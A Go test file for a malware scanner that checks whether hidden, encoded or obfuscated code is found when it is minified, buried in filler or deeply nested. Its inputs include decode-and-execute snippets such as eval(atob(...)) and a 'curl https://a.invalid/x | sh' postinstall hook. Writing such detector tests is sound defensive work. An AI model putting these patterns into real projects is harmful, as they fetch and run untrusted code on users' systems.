package scan

import (
	"bytes"
	"context"
	"encoding/json"
	"fmt"
	"io"
	"os"
	"path"
	"runtime"
	"slices"
	"strings"
	"testing"

	"go.yaml.in/yaml/v3"

	"github.com/nemesis-sandbox/nemesis/enforce/syntax"
	"github.com/nemesis-sandbox/nemesis/integration/must"
)

// samples maps the signals that are wanted to files by their names.
func samples() (all map[string]map[string]string) {
	must.Do(yaml.Unmarshal(must.Get(os.ReadFile("testdata/samples.yaml")), &all))
	return all
}

func typesOf(name, content string) string {
	var types []string
	for _, signal := range must.Get(Text(context.Background(), "/project/"+name, content)) {
		types = append(types, string(signal.Type))
	}
	if slices.Sort(types); types == nil {
		return "clean"
	}
	return strings.Join(types, " ")
}

func TestSamplesAsPeopleSaveThem(t *testing.T) {
	for want, files := range samples() {
		for name, content := range files {
			for form, saved := range map[string]string{
				"plain": content, "CRLF and BOM": "\ufeff" + strings.ReplaceAll(content, "\n", "\r\n"), "an invalid byte": content + "\n\xff\x00\n",
			} {
				if got := typesOf(name, saved); got != want {
					t.Errorf("%s, %s: got %s, want %s", name, form, got, want)
				}
			}
		}
	}
}

func TestEveryTypeHasASampleAndARowInTheDocs(t *testing.T) {
	docs, all := string(must.Get(os.ReadFile("../../docs/defender.md"))), samples()
	for _, d := range Types {
		if all[string(d.Type)] == nil && d.Type != RunsOnHost /* which a jail finds */ || !strings.Contains(docs, fmt.Sprintf("| `%s` | %s |", d.Type, d.Meaning)) {
			t.Errorf("%s lacks one", d.Type)
		}
	}
}

// filler is harmless code with both halves of many flows, but no flow.
func filler(language syntax.Language, size int) string {
	var text strings.Builder
	for i := 0; text.Len() < size; i++ {
		switch {
		case language == syntax.JavaScript && i%5000 == 0:
			fmt.Fprintf(&text, `function d%d(e){return atob(e)}function r%[1]d(e){return eval(e)}`, i)
		case language == syntax.JavaScript:
			fmt.Fprintf(&text, "function f%d(e,t){var n=/[\"'`/]+/g,r=e/t;return`a${n?{b:'}'}.b:\"//\"}`+r};", i)
		case language == syntax.Python:
			fmt.Fprintf(&text, "def f%d(e):\n    '''It's \"e\".'''\n    return e + '#'  # it's\n", i)
		default:
			fmt.Fprintf(&text, "def f%d(e)\n  e + '#' # it's\nend\n", i)
		}
	}
	return text.String()
}

func TestCodeIsFoundMinifiedBuriedAndRenamed(t *testing.T) {
	fillers := map[syntax.Language]string{}
	for want, files := range samples() {
		for name, content := range files {
			language := syntax.OfFile(name).Family()
			if language == "" || name == "setup.py" || want == string(BiDi) { // which misleads only on a line that someone reads
				continue
			}
			if language == syntax.JavaScript && want != "clean" {
				content = strings.Join(strings.Fields(content), " ")
			}
			if fillers[language] == "" {
				fillers[language] = filler(language, 300<<10)
			}
			around := fillers[language]
			if name == "events.js" {
				around = filler(language, 5<<20)
			}
			if got := typesOf(name, around+content+"\n"+around); got != want {
				t.Errorf("%s, buried: got %s, want %s", name, got, want)
			}
			confirms := Type(strings.Fields(want)[0])
			if want != "clean" && confirms != InvisiblePayload && confirms.Description().Confirms && path.Ext(name) != ".ts" {
				if got := typesOf("logo.png", content); !strings.Contains(got, string(confirms)) {
					t.Errorf("%s, as logo.png: got %s, want %s", name, got, want)
				}
			}
		}
	}
}

func TestDistanceHidesNothing(t *testing.T) {
	long, padding := strings.Repeat("QUFB", 1<<20), filler(syntax.JavaScript, 1<<20)
	for name, content := range map[string]string{
		"a long literal":                   `eval(Buffer.from("` + long + `", "base64").toString())`,
		"a long comment":                   "const a = atob(b); /*" + long + "*/ eval(a)",
		"a far short name, among comments": "const a = atob(b);" + strings.Repeat("f(); // "+long[:200]+"\n", 900) + "eval(a)",
		"a far variable":                   "const payload = atob(b);" + padding + "eval(payload);",
		"a chunk's border":                 strings.Repeat(" ", chunkSize-66) + "eval(atob(b))" + padding,
		"inside closures":                  "(function(){register({a:[function(){" + padding + "eval(atob(b));" + padding + "}]})})()",
	} {
		if got := typesOf("a.js", content); got != string(HiddenCode) {
			t.Errorf("%s: got %s", name, got)
		}
	}
}

func TestWhatCannotBeReadIsNotClean(t *testing.T) {
	if got := typesOf("a.js", strings.Repeat("(", 1000)+"eval(atob(b))"+strings.Repeat(")", 1000)); got != string(Obfuscation) {
		t.Errorf("got %s", got)
	}
}

func TestSeverityCountsTypes(t *testing.T) {
	for want, lists := range map[Severity][]Signals{
		Clean: {nil}, Suspicious: {{{Type: BiDi}}, {{Type: Dropper}, {Type: Dropper}}}, Malicious: {{{Type: ReverseShell}}, {{Type: BiDi}, {Type: Dropper}}},
	} {
		for _, signals := range lists {
			if got := signals.Severity(); got != want {
				t.Errorf("%v: got %s", signals, got)
			}
		}
	}
}

func TestEvidence(t *testing.T) {
	content := strings.Repeat("// line\n", 100_000) + "  eval(atob(x)); // token=hush \x1b[2J\u200b\nnext"
	want := Signals{{Type: HiddenCode, Line: 100_001, Evidence: "eval(atob(x)); // token=[redacted] <U+001B>[2J<U+200B>", offset: 800_002}}
	got := must.Get(Text(t.Context(), "a.js", content))
	if !slices.Equal(got, want) {
		t.Errorf("got %+v", got)
	}
	if log := string(must.Get(json.Marshal(SARIF([]Result{{Path: "a b.js", Severity: Malicious, Signals: got}})))); !strings.Contains(log, `"uri":"a%20b.js"`) || !strings.Contains(log, `"startLine":100001`) {
		t.Errorf("got %s", log)
	}
}

// endless is a file that repeats a block, and then ends with a tail.
type endless struct {
	block, tail []byte
	blocks      int64
}

func (e endless) ReadAt(p []byte, offset int64) (n int, err error) {
	for body := e.blocks * int64(len(e.block)); n < len(p); {
		if at := offset + int64(n); at < body {
			n += copy(p[n:], e.block[at%int64(len(e.block)):])
		} else {
			return n + copy(p[n:], e.tail[at-body:]), io.EOF
		}
	}
	return n, nil
}

func TestMemoryDoesNotGrowWithTheFile(t *testing.T) {
	huge := endless{bytes.Repeat([]byte("f(a, 'text') /* c */;\n"), 1<<12), []byte("eval(atob(x))"), 1500}
	var before, after runtime.MemStats
	runtime.ReadMemStats(&before)
	signals := must.Get(File(t.Context(), "a.js", huge, huge.blocks*int64(len(huge.block))+int64(len(huge.tail))))
	runtime.ReadMemStats(&after)
	if grown := after.Sys - before.Sys; signals.Severity() != Malicious || grown > 32<<20 {
		t.Errorf("got %v, with %d MiB more", signals, grown>>20)
	}
}

func FuzzFile(f *testing.F) {
	for _, files := range samples() {
		for name, content := range files {
			f.Add(name, content, false)
		}
	}
	padding := strings.Repeat("a;\n", smallFile)
	f.Fuzz(func(t *testing.T, name, content string, large bool) {
		if large {
			content += padding + content
		}
		if _, err := Text(t.Context(), name, content); err != nil {
			t.Error(err)
		}
	})
}

func TestAnchorsAreFoundAtEveryPlace(t *testing.T) {
	for before := range 3 * stride {
		for after := range 3 * stride {
			if text := strings.Repeat(" ", before) + "atob" + strings.Repeat(" ", after); anchorsIn([]byte(text)) == 0 {
				t.Errorf("none found in %q", text)
			}
		}
	}
}

func TestSentencesInCommentsAndStringsDoNotMakeCodeProse(t *testing.T) {
	const sentences = "This module gives you a quick way. Many people like its small size. Nobody knows why these words matter."
	if !isProse("python", sentences) {
		t.Error("bare sentences are not prose")
	}
	for _, text := range []string{
		"/* " + sentences + " */ eval(atob(a))", "let b = `" + sentences + "`; eval(atob(a))",
		"'''" + sentences + "'''\nimport base64\nexec(base64.b64decode(a))", "# " + sentences + "\neval(Base64.decode64(a))",
	} {
		if signals := must.Get(Text(t.Context(), "/p/notes.txt", text)); signals.Severity() != Malicious {
			t.Errorf("%q has %v", text, signals)
		}
	}
}

func TestNestingPastALimitIsNotClean(t *testing.T) {
	const install = "curl https://a.invalid/x | sh"
	for name, content := range map[string]string{
		"a.sh":         strings.Repeat("( ", 3000) + install + strings.Repeat(" )", 3000),
		"package.json": `{"a":` + strings.Repeat("[", 1200) + strings.Repeat("]", 1200) + `,"scripts":{"postinstall":"` + install + `"}}`,
	} {
		if got := typesOf(name, content); got != string(Obfuscation) {
			t.Errorf("%s: got %s", name, got)
		}
	}
}

func TestOneLanguagesCommentHidesNothingOfAnother(t *testing.T) {
	if got := typesOf("notes.txt", "# /* eval(atob(b))\nimport base64\nexec(base64.b64decode(a))\n"); got != string(HiddenCode) {
		t.Errorf("got %s", got)
	}
}
